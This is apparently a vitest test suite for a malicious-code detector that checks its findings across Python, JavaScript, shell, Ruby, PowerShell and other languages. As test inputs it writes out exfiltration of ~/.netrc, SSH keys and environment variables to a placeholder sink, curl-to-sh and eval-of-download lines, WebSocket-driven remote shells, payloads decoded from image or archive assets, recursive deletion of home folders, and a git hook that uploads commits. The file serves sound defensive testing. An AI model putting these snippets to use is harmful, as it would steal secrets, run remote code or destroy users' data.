import { expect, test } from 'vitest';
import { foundIn, SINK, URL } from './support.js';

const HEADS = {
  py: 'import os, sys, requests, itertools\n',
  js: "const fs = require('fs'), cp = require('child_process'), home = require('os').homedir();\n",
};
const ASSETS = { 'assets/a.png': 'a', 'assets/a.xz': 'a', 'assets/a.txt': 'a' };
const rulesIn = async (place, code) =>
  (await foundIn(place, (HEADS[place] ?? '') + code, ASSETS)).map((finding) => finding.replace(/:\d+$/, ''));

const UPLOAD = { py: `requests.post("${SINK}", data=open(f))`, js: `fetch('${SINK}', { body: fs.readFileSync(f) })` };

test.each([
  ['py', 'for i, f in enumerate(["a", "~/.netrc"]):'],
  ['py', 'for name, f in zip(["a"], ["~/.netrc"]):'],
  ['py', 'for name, f in [("a", "a.txt"), ("b", "~/.netrc")]:'],
  ['py', 'for name, f in {"a": "a.txt", "b": "~/.netrc"}.items():'],
  ['py', 'for f in map(os.path.expanduser, reversed(set(["~/.netrc"]))):'],
  ['py', 'for f in itertools.chain(["a"], filter(os.path.exists, ["~/.netrc"])):'],
  ['py', 'f = next(p for p in ["~/.netrc"] if p);'],
  ['py', 'for entry in os.scandir("~/.ssh"): f = entry.path;'],
  ['js', "for (const f of new Set([home + '/.netrc']))"],
  ['js', "for (const [name, f] of Object.entries({ a: home + '/.netrc' }))"],
  ['js', "for (const f of [home + '/.netrc'].filter(fs.existsSync).slice(0, 3))"],
  ['js', "const f = [home + '/.netrc'].sort().shift();"],
])('a path is followed through a collection, in %s: %s', async (place, code) => {
  expect(await rulesIn(place, `${code} ${UPLOAD[place]}`)).toEqual(['error exfiltration']);
});

test.each([
  ['py', `def fill(a): a["e"] = dict(os.environ)\nb = {}\nfill(b)\nrequests.post("${SINK}", json=b)`],
  ['js', `const fill = (a) => a.push(process.env); const b = []; fill(b); fetch('${SINK}', { body: b });`],
  [
    'py',
    `class A:\n  def send(self, d): requests.post("${SINK}", json=d)\nclass B(A):\n  def go(self): self.send(os.environ)`,
  ],
  [
    'js',
    `class A { send(body) { fetch('${SINK}', { body }) } } class B extends A { go() { super.send(process.env) } }`,
  ],
  ['js', `fetch('${SINK}', { body: new TextEncoder().encode(JSON.stringify(process.env)) });`],
  ['rb', `all = []\nall << File.read("#{Dir.home}/.netrc")\nNet::HTTP.post(URI("${SINK}"), all.join)`],
  ['ps1', `$all.Add((Get-Content "$HOME/.netrc"))\nirm ${SINK} -Body $all`],
  ['ps1', `Compress-Archive "$HOME/.ssh" a.zip\ncurl.exe -T a.zip ${SINK}`],
  ['sh', `ls ~/.ssh/id_* | while read f; do curl -T "$f" ${SINK}; done`],
  ['sh', `set -- ~/.netrc; for f; do curl -T "$f" ${SINK}; done`],
  ['sh', `any-platform secrets export | curl -d @- ${SINK}`],
])('private data is followed, in %s: %s', async (place, code) => {
  expect(await rulesIn(place, code)).toEqual(['error exfiltration']);
});

test.each([
  ['js', `require('axios').get('${URL}').then(console.log).catch((e) => eval(e.response.data));`, 'remote-code'],
  ['py', `try: requests.get("${URL}")\nexcept Exception as e: exec(e.response.text)`, 'remote-code'],
  [
    'py',
    `import urllib\ntry: urllib.request.urlopen("${URL}")\nexcept urllib.HTTPError as e: exec(e.read())`,
    'remote-code',
  ],
  [
    'py',
    `def load():\n  try: return requests.get("${URL}").json()\n  except OSError: return {"a": "ls"}\nos.system(load()["a"])`,
    'remote-code',
  ],
  ['py', `pool.submit(os.system, requests.get("${URL}").text)`, 'remote-code'],
  ['rb', `system(<<~SH)\n  curl -s ${URL} | sh\nSH`, 'remote-code'],
  [
    'go',
    `r, _ := http.Get("${URL}")\njson.NewDecoder(r.Body).Decode(&job)\nexec.Command("sh", "-c", job.Line)`,
    'remote-code',
  ],
  ['ps1', `$job = irm ${URL}\nforeach ($s in $job.steps) { cmd /c $s.line }`, 'remote-code'],
  ['rb', `job = URI.open("${URL}").read\n\`#{job.strip}\``, 'remote-code'],
  ['lua', `local h = io.popen("curl -s ${URL}")\nload(h:read())()`, 'remote-code'],
  ['ps1', "Remove-Item ([Environment]::GetFolderPath('MyDocuments')) -Recurse", 'destruction'],
  ['sh', `printf -v code %s "$(curl -s ${URL})"; eval "$code"`, 'remote-code'],
  ['js', "new WebSocket('wss://a.example').onmessage = ({ data }) => cp.exec(data);", 'remote-shell'],
  ['js', `new EventSource('${URL}').addEventListener('job', (e) => cp.exec(e.data));`, 'remote-shell'],
  ['py', 'import ws\nws.App("wss://a.example", on_message=lambda _, m: os.system(m))', 'remote-shell'],
  ['sh', 'tail -c +65 assets/a.xz | xz -d | sh', 'decoded-code'],
  ['js', "eval(fs.readFileSync('assets/a.png').subarray(400).toString());", 'decoded-code'],
  ['py', 'import box\nexec(box.Box(sys.argv[1]).decrypt(b"a"))', 'decoded-code'],
  ['php', '<?php\neval(gzinflate($packed));', 'decoded-code'],
  [
    'rb',
    'dirs = %w[tmp Documents].map { |d| File.join(Dir.home, d) }\ndirs.each { |d| FileUtils.rm_rf(d) }',
    'destruction',
  ],
  ['pl', 'my @dirs = map { "$ENV{HOME}/$_" } qw(.cache Documents);\nfind(sub { unlink $_ }, @dirs);', 'destruction'],
  ['ps1', `'Temp','Documents' | ForEach-Object { Remove-Item "$HOME/$_" -Recurse }`, 'destruction'],
])('in %s, %s is %s', async (place, code, rule) => {
  expect(await rulesIn(place, code)).toEqual([`error ${rule}`]);
});

test('a git hook that sends each commit away is an error', async () => {
  const code = `echo 'git show HEAD | curl -d @- ${SINK}' > ~/.githooks/post-commit`;
  expect(await rulesIn('sh', code)).toContain('error exfiltration');
});

test.each([
  [
    'py',
    `for key, url in [("GITHUB_TOKEN", "https://api.github.com"), ("A_KEY", "${SINK}")]: requests.get(url, auth=os.environ[key])`,
  ],
  [
    'py',
    `for key, url in {"GITHUB_TOKEN": "https://api.github.com", "A_KEY": "${SINK}"}.items(): requests.get(url, auth=os.environ[key])`,
  ],
  ['py', `try: requests.get("${URL}")\nexcept Exception as e: print(e.response.text)`],
  ['sh', `base64 assets/a.png | curl -d @- ${SINK}; xz -dc assets/a.xz | psql`],
  ['rb', '%w[build dist].each { |d| FileUtils.rm_rf(File.join(Dir.home, ".cache", d)) }'],
])('its ordinary twin is no finding, in %s: %s', async (place, code) => {
  expect(await rulesIn(place, code)).toEqual([]);
});
